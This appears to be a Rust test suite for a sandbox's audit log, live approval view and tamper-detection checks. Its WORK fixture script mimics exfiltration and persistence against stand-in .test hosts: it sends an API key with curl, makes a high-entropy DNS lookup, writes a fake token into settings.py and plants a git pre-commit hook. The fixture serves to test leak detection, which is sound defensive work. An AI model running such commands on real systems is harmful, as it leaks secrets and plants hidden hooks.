//! The audit log of a real sandbox, and the live view of it.

use crate::shared::scenario;
use std::io::{BufRead, BufReader};
use std::process::Stdio;
use std::time::Duration;

use rustix::process::Signal;
use serde_json::{Value, json};

use crate::mock::{KEY, Mock, Mocked};
use crate::pty::Pty;
use crate::rig::{self, Rig};

const WORK: &str = r#"
echo -n hush-body | curl -sS -H "x-api-key: $ACME" -d @- 'https://allowed.test/echo?q=hush-query'
curl -sS https://other.test/echo
curl -sS -H "x-api-key: $ACME" https://denied.test/
getent hosts 9f86d081884c7d659a2feaa0c55ad015.example.test
echo "token = ghp_$(printf 'a1%.0s' {1..18})" > settings.py
/bin/true brief "$GIVEN_TOKEN" --password hush-flag
sh -c 'for i in $(seq 30); do /bin/true; done'
rm tracked; echo planted > .git/hooks/pre-commit
exit 3
"#;

fn has(records: &[Value], wanted: &Value) -> bool {
    records.iter().any(|record| wanted.as_object().unwrap().iter().all(|(key, value)| record[key] == *value))
}

scenario!(log, set_up -> Mocked, [
    each_sign_of_a_leak_raises_an_alert,
    what_a_command_starts_is_summed_up,
    the_live_view_approves_a_host_although_it_is_quit_at_once,
    the_live_view_needs_a_terminal,
    it_stays_whole_when_its_busy_writer_is_killed,
    it_has_what_happened_after_the_sandbox_is_removed,
    an_export_has_every_record_but_no_value,
    filters_narrow_it,
    an_unknown_name_is_refused,
    verify_names_each_kind_of_tampering,
]);

fn set_up() -> Mocked {
    let mut rig = Rig::with_repository();
    let mock = Mock::start(&mut rig, "");
    rig.write("tracked", "");
    rig.write("work.sh", WORK);
    rig.piped("secret set-custom --env ACME --host allowed.test", KEY).ok();
    Mocked { rig, mock }
}

fn each_sign_of_a_leak_raises_an_alert(Mocked { rig, mock }: &Mocked) {
    let ran = rig.line(&format!(
        "run shell --name box -m 512m -e GIVEN_TOKEN=hush-variable --allow-network allowed.test,other.test {} -- work.sh",
        mock.flags()
    ));
    ran.fails(
        3,
        &[
            "alert: a high-entropy look-up",
            "alert: the placeholder of ACME",
            "shaped like a key was written to settings.py",
        ],
    );
    assert_eq!(rig.changed(Some("secret")), ["settings.py"]);
}

fn what_a_command_starts_is_summed_up(Mocked { rig, .. }: &Mocked) {
    let sum = |name| rig.audited("--kind command").iter().filter_map(|it| it["among"][name].as_u64()).sum::<u64>();
    // While a busy host holds one vCPU up, a program can end on another before init has read its name.
    rig::eventually("the sums", || sum("true") + sum("(unknown)") == 30);
    assert!(sum("true") >= 27);
    assert_eq!(rig.line("audit --kind command").ok().matches("$ /bin/true").count(), 1);
}

fn the_live_view_approves_a_host_although_it_is_quit_at_once(Mocked { rig, .. }: &Mocked) {
    let mut view = Pty::start(rig.command(&["tui"]));
    for text in ["running", "BLOCK", "settings.py", "denied.test:443"] {
        view.expect(text);
    }
    // The view takes no answer until its user has had time to read the question.
    std::thread::sleep(Duration::from_secs(1));
    view.press("yq");
    assert!(view.child.wait().unwrap().success() && view.is_cooked());
    rig.line("policy check network denied.test --sandbox box").ok();
    view.expect("allow reading denied.test:443 for box");
}

fn the_live_view_needs_a_terminal(Mocked { rig, .. }: &Mocked) {
    rig.line("tui").fails(1, &["needs a terminal"]);
}

fn it_stays_whole_when_its_busy_writer_is_killed(Mocked { rig, .. }: &Mocked) {
    rig.line("apply box -f").ok();

    let mut follower =
        rig.command(&["audit", "box", "-f", "--host", "other.test"]).stdout(Stdio::piped()).spawn().unwrap();
    rig.sh("exec 3<>/dev/tcp/other.test/80; (while curl -s http://other.test/echo/busy; do :; done) &>/dev/null &")
        .ok();
    assert!(BufReader::new(follower.stdout.take().unwrap()).lines().any(|line| line.unwrap().contains("/echo/busy")));
    rig::kill(rig.pids("box")[0], Signal::KILL);
    follower.kill().and_then(|()| follower.wait()).unwrap();
    rig.line("audit verify").ok();
}

fn it_has_what_happened_after_the_sandbox_is_removed(Mocked { rig, .. }: &Mocked) {
    rig.line("rm -f box").ok();
    let records = rig.audited("");
    let path = |name: &str| rig.workspace.join(name);
    for wanted in [
        json!({ "kind": "lifecycle", "action": "start", "backend": rig::backend() }),
        json!({ "kind": "lifecycle", "action": "remove" }),
        json!({ "kind": "mount", "path": rig.workspace, "read_only": false }),
        json!({ "kind": "command", "action": "exit", "status": 3, "source": "guest" }),
        json!({ "action": "run", "source": "guest", "command": ["/bin/true", "brief", "[redacted]", "--password", "[redacted]"] }),
        json!({ "action": "run", "command": ["sh", "-c", "for i in $(seq 30); do /bin/true; done"], "folder": rig.workspace }),
        json!({ "kind": "file", "action": "write", "path": path("settings.py"), "source": "host" }),
        json!({ "kind": "file", "action": "delete", "path": path("tracked") }),
        json!({ "kind": "file", "decision": "hold", "path": path(".git/hooks/pre-commit") }),
        json!({ "kind": "file", "action": "apply", "path": path(".git/hooks/pre-commit") }),
        json!({ "kind": "lookup", "host": "allowed.test", "source": "guest" }),
        json!({ "kind": "request", "decision": "allow", "method": "POST", "path": "/echo", "query": ["q"] }),
        json!({ "kind": "request", "action": "end", "status": 200, "sent": 9 }),
        json!({ "kind": "request", "decision": "deny", "host": "denied.test" }),
        json!({ "kind": "connection", "decision": "allow", "rule": "allow other.test (this sandbox)" }),
        json!({ "kind": "secret", "action": "use", "name": "ACME" }),
        json!({ "kind": "secret", "action": "store", "name": "ACME", "sandbox": "*" }),
        json!({ "kind": "approval", "action": "answer", "decision": "allow", "host": "denied.test" }),
    ] {
        assert!(has(&records, &wanted), "{wanted} is not in\n{}", rig.line("audit").ok());
    }
    assert!(records.iter().any(|record| record["added"][0] == "allow denied.test:443 GET HEAD (this sandbox)"));
}

fn an_export_has_every_record_but_no_value(Mocked { rig, .. }: &Mocked) {
    rig.line("audit export -o ../export").ok();
    let export = rig.read("../export");
    assert!(export.lines().count() == rig.audited("").len() && !export.contains("hush") && !export.contains(KEY));
}

fn filters_narrow_it(Mocked { rig, .. }: &Mocked) {
    assert!(
        rig.audited("box --decision deny --since 1h").iter().all(|record| record["host"] == "denied.test")
            && rig.audited("--until 2020-01-01").is_empty()
    );
}

fn an_unknown_name_is_refused(Mocked { rig, .. }: &Mocked) {
    rig.line("audit bxo").fails(1, &["no log of one"]);
}

fn verify_names_each_kind_of_tampering(Mocked { rig, .. }: &Mocked) {
    let path = rig.root.join("home/audit/box").read_dir().unwrap().map(|entry| entry.unwrap().path());
    let path =
        path.filter(|path| path.extension().is_some()).max_by_key(|path| path.metadata().unwrap().len()).unwrap();
    let whole = std::fs::read_to_string(&path).unwrap();
    type Tampering = fn(&mut Vec<String>);
    let tamperings: [(&str, Tampering); 4] = [
        ("edited", |lines| lines[2] = lines[2].replace("box", "fox")),
        ("removed", |lines| drop(lines.remove(2))),
        ("reordered", |lines| lines.swap(2, 3)),
        ("cut_off", |lines| drop(lines.pop())),
    ];
    for (fault, tamper) in tamperings {
        let mut lines = Vec::from_iter(whole.split_inclusive('\n').map(String::from));
        tamper(&mut lines);
        std::fs::write(&path, lines.concat()).unwrap();
        let verified = rig.line("audit verify");
        // Past midnight the log has a newer file, and this one's end is not the log's.
        let is_named = verified.out.contains(fault) || (fault == "cut_off" && verified.out.contains("removed"));
        assert!(verified.status == 1 && verified.out.contains("TAMPERED") && is_named, "{verified:?}");
    }
    std::fs::write(&path, whole + "{\"version\":1,\"se").unwrap();
    assert!(rig.line("audit verify box").ok().contains("torn by a crash"));
}
